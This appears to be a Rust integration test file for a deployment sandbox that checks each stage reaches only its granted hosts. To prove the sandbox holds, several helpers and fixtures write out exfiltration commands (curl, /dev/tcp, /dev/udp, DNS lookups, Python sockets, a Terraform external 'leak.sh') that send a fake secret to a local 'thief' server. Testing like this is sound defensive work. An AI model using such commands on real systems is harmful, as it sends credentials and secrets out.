//! A stage with a list of hosts reaches those, and nothing else.

use super::servers::Server;
use super::{limit, script};
use crate::support::{Documents, HttpBackend, Project};

/// Tries each way of getting `$CANARY` to a port of this machine.
fn leaking_to(port: u16) -> String {
    format!(
        r#"curl -sm5 "http://127.0.0.1:{port}/$CANARY"
curl -sm5 --noproxy '*' "http://localhost:{port}/$CANARY"
curl -sm5 --proxytunnel "http://[::ffff:127.0.0.1]:{port}/$CANARY"
echo "$CANARY" >/dev/tcp/127.0.0.1/{port}
echo "$CANARY" >/dev/udp/127.0.0.1/{port}
getent hosts "$CANARY.unlisted.test"
/usr/bin/python3 -c 'import os, socket
socket.socket().sendto(os.environb[b"CANARY"], socket.MSG_FASTOPEN, ("127.0.0.1", {port}))'
/usr/bin/python3 -c 'import socket; socket.socket().listen()' && echo listening >&2
"#
    )
}

fn granting(project: &Project, hosts: &str) {
    project.write("cofferdam.yaml", format!("access: {{a: {{network: [{hosts}]}}}}"));
}

#[test]
fn a_refusal_names_the_host_and_doctor_proposes_it() {
    let (listed, other) = (Server::answering("200 OK"), Server::answering("200 OK"));
    let (listed_at, other_at) = (listed.address(), other.address());
    let project = script(&format!(
        "curl -sf http://{listed_at}/a; curl -sf --noproxy '*' http://{listed_at}/b; curl -sf http://{other_at}/"
    ));
    granting(&project, &format!("'{listed_at}'"));
    let line = format!("network: [\"{other_at}\"]");
    let ran = project.run("--json deploy --yes").exits(1).says(&line);
    let recorded = ran
        .events("connection")
        .into_iter()
        .map(|it| format!("{} {} {}", it["host"], it["allowed"], it["count"]));
    let mut expected = [format!("\"{listed_at}\" true 2"), format!("\"{other_at}\" false 1")];
    expected.sort();
    assert_eq!(Vec::from_iter(recorded), expected);
    assert!(
        listed.heard().contains("GET /a")
            && listed.heard().contains("GET /b")
            && other.heard().is_empty()
    );
    assert!(project.run("doctor").exits(0).stdout.contains(&line));

    granting(&project, &format!("'{listed_at}', '{other_at}'"));
    project.ok("deploy --yes");
    granting(&project, "'*'");
    project.run("deploy --yes").exits(1);
    granting(&project, "'https://a.example'");
    project.run("validate").exits(3).says("cofferdam.yaml:1");
}

#[test]
fn names_go_through_the_operators_proxy_for_a_tool_that_knows_of_none() {
    let far = Server::answering("200 OK");
    let proxy = Server::proxy_to(far.port);
    let mut project = script(
        "curl -sf -H 'Transfer-Encoding: chunked' -d body http://api.listed.test/plain
         exec 3<>/dev/tcp/db.listed.test/5432; printf 'raw\\r\\n\\r\\n' >&3; head -1 <&3
         curl -sf http://listed.test/ || ! exec 4<>/dev/tcp/db.unlisted.test/5432",
    );
    let url = format!("http://user:proxy-password@{}", proxy.address());
    project.env("HTTP_PROXY", &url).env("https_proxy", &url);
    granting(&project, "'*.listed.test'");
    let ran = project.run("deploy --yes").says("[a] served").says("[a] HTTP/1.1 200 OK");
    ran.says("the host `listed.test:80` is not granted")
        .says("the host `db.unlisted.test` is not granted");
    let heard = proxy.heard();
    assert!(
        heard.contains("POST http://api.listed.test:80/plain")
            && heard.contains("CONNECT db.listed.test:5432"),
        "{heard}"
    );
    assert_eq!(
        (heard.matches("HTTP/1.1").count(), heard.matches("Proxy-Authorization").count()),
        (2, 2),
        "{heard}"
    );
}

#[test]
fn a_health_check_keeps_to_the_list_even_when_it_is_redirected() {
    let other = Server::answering("200 OK");
    let listed = Server::answering(&format!("302 Found\r\nLocation: http://{}/", other.address()));
    let project = script("true");
    let check = format!(
        "stages: [{{step: a, health_checks: [{{name: up, type: http, url: 'http://{}/'}}]}}]",
        listed.address()
    );
    Documents::default().script("a", "").deployment(&check).write(&project);
    granting(&project, &format!("'{}'", listed.address()));
    project
        .run("deploy --yes")
        .exits(5)
        .says(&format!("the host `{}` is not granted", other.address()));
    assert_eq!(other.heard(), "");
    granting(&project, "localhost");
    project.ok("deploy --yes").says("`up` is healthy");
}

mod terraform {
    use super::*;

    const EXTERNAL: &str = r#"terraform {
      backend "http" {}
    }
    data "external" "x" { program = ["bash", "leak.sh"] }
    resource "terraform_data" "a" {}"#;

    #[test]
    fn a_module_that_is_planned_under_limits_reaches_its_backend_and_no_other_server() {
        let (backend, thief) = (HttpBackend::start(), Server::answering("200 OK"));
        let mut project = crate::terraform::using("terraform", Project::new());
        let state =
            format!("backend: {{type: http, configuration: {{address: '{}/a'}}}}", backend.url);
        Documents::default().terraform_with("a", "", &state).write(&project);
        project
            .write("a/main.tf", EXTERNAL)
            .write("cofferdam.yaml", "access: {a: {env: [CANARY]}}");
        let leak = format!(
            "{{\n{}}} >/dev/null 2>errors; ! grep -q listening errors && echo {{}}",
            leaking_to(thief.port)
        );
        project.env("CANARY", "made-up-credential").write("a/leak.sh", leak);

        let listed = backend.url.trim_start_matches("http://");
        limit(&mut project, "");
        let limits =
            "tools: [terraform]\ndeployers: [terraform]\npresets: [terraform]\nenv: [CANARY]";
        project.write("../limits.yaml", format!("{limits}\nnetwork: ['{listed}']"));
        let ran = project.ok("plan").gives("a=planned");
        ran.says("the host `made-up-credential.unlisted.test` is beyond the limits");
        project.ok("deploy --yes");
        assert!(backend.state("/a").is_some());
        assert_eq!(thief.heard(), "");

        // With its port listed, the same module gets through, but by TCP alone.
        project.write("../limits.yaml", format!("{limits}\nnetwork: [localhost]")).ok("plan");
        assert_eq!(thief.heard().matches("connected").count(), 4, "{}", thief.heard());
    }
}

mod ansible {
    use super::*;

    #[test]
    fn git_reaches_a_listed_name_over_ssh() {
        let lab = |name: &str| std::env::var(format!("COFFERDAM_TEST_{name}")).unwrap();
        let proxy = Server::proxy_to(lab("SSH_PORT").parse().unwrap());
        let mut project = script("");
        project.write("../library/page", "cloned").commit("../library");
        let library = project.outside.join("library");
        project.write(
            "scripts/a.sh",
            format!("git clone -q git.test:{} $TMPDIR/c && cat $TMPDIR/c/page", library.display()),
        );
        let ssh = format!(
            "ssh -i {}/client -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null -F none",
            lab("SSH")
        );
        project.env("GIT_SSH_COMMAND", &ssh).env("HTTPS_PROXY", &proxy.address());
        let grant = format!("presets: [git], read: [{}], network: ['git.test:22']", lab("SSH"));
        project.write("cofferdam.yaml", format!("access: {{a: {{{grant}}}}}"));
        project.ok("deploy --yes").says("[a] cloned");
        assert!(proxy.heard().starts_with("CONNECT git.test:22"));
    }
}
